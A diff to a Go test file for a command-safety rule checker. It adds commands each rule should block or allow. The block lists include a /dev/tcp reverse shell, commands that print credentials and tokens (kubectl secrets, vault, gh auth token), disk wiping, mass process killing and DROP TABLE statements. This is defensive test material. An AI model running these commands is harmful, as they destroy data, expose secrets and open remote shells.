@@ -29,19 +29,23 @@ func TestEdgesOfRules(t *testing.T) {
 			},
 		},
 		"gh.": {
-			[]string{"gh api -X POST repos/a/b/transfer", "gh api repos/a/b/git/refs/heads/c -F force=true", "gh api repos/a/b -F archived=true"},
+			[]string{"curl -d private=false https://example.com/repos/a/b", "gh api -X POST repos/a/b/transfer",
+				"gh api repos/a/b/git/refs/heads/c -F force=true", "gh api repos/a/b -F archived=true"},
 			[]string{
+				"curl -G -d private=false https://example.com/repos/a/b", "curl -d private=false http://localhost/repos/a/b",
 				"gh api repos/a/b/transfer", "gh api -X POST repos/a/b/forks", "gh api -X POST repos/a/b/transfer/c", "gh api repos/a/b/git/refs/heads/c -F force=false",
 				"gh api repos/a/b/c -F force=true", "gh api repos/a/b -F archived=false", "gh api repos/a/b/c -F archived=true",
 			},
 		},
 		"network.print-credential": {
 			[]string{
+				"kubectl get secret a -o json", "vault read sys/raw/a", "gh auth token | cut -c1-40", "gh auth token | cut -c5",
 				"gh auth status -t", "git credential fill", "kubectl config view --raw", "op item list --reveal", "tool --show-secrets", "sops -d a", "tool auth token",
 				"git config github.token", "terraform output db_password", "launchctl getenv API_TOKEN", "npm config get _authToken", "tool env get API_TOKEN",
 				"docker compose -f whole.yml config", "docker compose -f braces.yml config", "docker compose -f bare.yml config",
 			},
 			[]string{
+				"vault read sys/health", "gh auth token | cut -c1-4", "gh auth token | head -c 4",
 				"gh auth status", "gh auth token --help", "echo --show-secrets", "tool kv get", "sops -d -i a", "tool --reveal",
 				"git config --unset github.token", "tool config api_token", "tool output db_password", "npm config delete _authToken", "tool cache get API_TOKEN",
 				"docker compose -f plain.yml config", "docker compose -f whole.yml config -q",
@@ -54,7 +58,7 @@ func TestEdgesOfRules(t *testing.T) {
 				"tool app delete a", "tool app:delete a", "tool delete --force", "tool table drop a",
 			},
 			[]string{
-				"curl" + url + "/delete", "curl -d a" + url, "curl -d 'DELETE FROM a WHERE b'" + url, "curl -d 'please DROP TABLE a'" + url,
+				"curl -G -d a" + url + "/delete", "curl" + url + "/delete", "curl -d a" + url, "curl -d 'DELETE FROM a WHERE b'" + url, "curl -d 'please DROP TABLE a'" + url,
 				"tool app delete", "tool delete a", "tool app remove a", "tool app delete-all a", "tool a b c d delete e", "tool --mode delete a --force",
 				"tool app delete a -n",
 			},
@@ -62,19 +66,30 @@ func TestEdgesOfRules(t *testing.T) {
 		"system.": {
 			[]string{
 				"fdisk /dev/sda", "sgdisk -d 1 /dev/sda", "sgdisk -p -Z /dev/sda", "sgdisk -Z /dev/sda", "parted /dev/sda", "parted /dev/sda print rm 1", "wipefs -a /dev/sda",
-				"killall5", "pkill .", "pkill -u me", "pkill systemd", "chmod -R 000 app", "chmod -R 755 ~/.ssh",
+				"killall5", "pkill .", "pkill -u me", "pkill systemd", "chmod -R 000 app", "chmod -R 755 ~/.ssh", "chmod 700 /usr",
 			},
 			[]string{
 				"fdisk -l /dev/sda", "sgdisk -p /dev/sda", "parted -l /dev/sda", "parted /dev/sda print", "wipefs /dev/sda",
-				"pkill -u me node", "pkill -u me -t pts/1", "pkill -x", "chmod -R 755 app", "chmod -R 000 missing", "chmod -R 000 /dev/shm/a", "ssh a chmod -R 000 app",
+				"pkill -u me node", "pkill -u me -t pts/1", "pkill -x", "chmod -R 755 app", "chmod -R 000 missing", "chmod 700 ~", "chmod -R 000 /dev/shm/a", "ssh a chmod -R 000 app",
 			},
+		},
+		"ansible.": {
+			[]string{"ansible all -a 'touch a'"},
+			[]string{"ansible all -a uptime", "ansible all -a 'tool status'", "ansible all -a 'sudo ls'"},
+		},
+		"terraform.unreviewed-apply": {[]string{"terraform apply -auto-approve a.plan"}, []string{"terraform apply a.plan"}},
+		"network.remote-shell":       {[]string{"bash -i >& /dev/tcp/example.com/1"}, []string{"bash -i", "cat -i > /dev/tcp/example.com/1"}},
+		"system.kill-everything": {
+			[]string{"kill $(ps ax -o pid)", "kill $(pgrep -u me)", "kill 1"},
+			[]string{"kill $(ps -e -C node)", "kill $(ps u)", "kill $(ps ax$X)", "kill $(pgrep -f node)", "kill $(pgrep)", "kill -s 1 22"},
 		},
 		"databases.statement": {
 			[]string{
 				"sqlite3 data/app.sqlite 'DROP TABLE a'", "sqlite3 :memory: 'ATTACH a; DROP TABLE a'", "psql -c 'DROP TABLE a'", "psql a_test -c 'DROP DATABASE a'",
 				`psql a_test -c '\c a' -c 'DROP TABLE a'`, "echo 'DROP TABLE a' | sed -n p | cat; psql <<< $X",
 			},
-			[]string{"sqlite3 :memory: 'DROP TABLE a'", "sqlite3 :memory: \"$X\"", "psql a_test -c 'DROP TABLE a'", "psql -c 'DROP DATABASE a_test'"},
+			[]string{"sqlite3 -readonly data/app.sqlite 'DROP TABLE a'", "sqlite3 'file:a?mode=memory' 'DROP TABLE a'",
+				"sqlite3 :memory: 'DROP TABLE a'", "sqlite3 :memory: \"$X\"", "psql a_test -c 'DROP TABLE a'", "psql -c 'DROP DATABASE a_test'"},
 		},
 	} {
 		for _, command := range slices.Concat(commands.stops, commands.passes) {
